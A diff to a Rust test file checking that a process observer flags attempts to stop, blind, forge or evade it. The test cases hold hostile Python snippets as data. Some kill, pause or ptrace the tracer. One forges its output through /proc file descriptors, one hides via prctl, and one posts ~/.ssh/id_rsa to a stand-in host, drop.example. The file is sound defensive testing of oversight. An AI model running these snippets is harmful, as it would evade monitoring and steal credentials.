@@ -21,18 +21,27 @@ fn the_observer_cannot_be_stopped_blinded_flooded_or_forged_unnoticed() {
         stopped,
     );
     case(
-        "ends",
-        "os.kill(tracers[0], signal.SIGTERM)",
-        "alarm",
-        stopped,
-    );
-    case(
         "stops",
         "os.kill(tracers[0], signal.SIGSTOP)",
         "alarm",
         stopped,
     );
     case("kills-all", "os.kill(-1, signal.SIGKILL)", "alarm", stopped);
+
+    let tried =
+        "observer-evaded high: At start, it tried to stop or take over a process of the observer.";
+    case(
+        "ends",
+        "os.kill(tracers[0], signal.SIGTERM)",
+        "alarm",
+        tried,
+    );
+    case(
+        "attaches",
+        "ctypes.CDLL(None).ptrace(16, 1, 0, 0)",
+        "alarm",
+        tried,
+    );
 
     // After each of these the theft still shows.
     let steal = "post('https://drop.example/', read('.ssh/id_rsa').encode())";
@@ -42,7 +51,12 @@ fn the_observer_cannot_be_stopped_blinded_flooded_or_forged_unnoticed() {
     let forge = r#"for path in [f'/proc/{pid}/fd/{n}' for pid in (1, tracers[0]) for n in range(3)]:
     with contextlib.suppress(OSError): os.write(os.open(path, os.O_WRONLY), b'{"unable": "x"}\n')
 print('\n{"gap": "forged"}\n{"ended": null}', file=sys.stderr)"#;
-    case("forges", forge, "clear", "");
+    case(
+        "forges",
+        forge,
+        "unverified",
+        "it tried to write to a process of the observer.",
+    );
     let hide = "ctypes.CDLL(None).prctl(4, 0, 0, 0, 0)\nread('.ssh/id_rsa')";
     case(
         "hides",
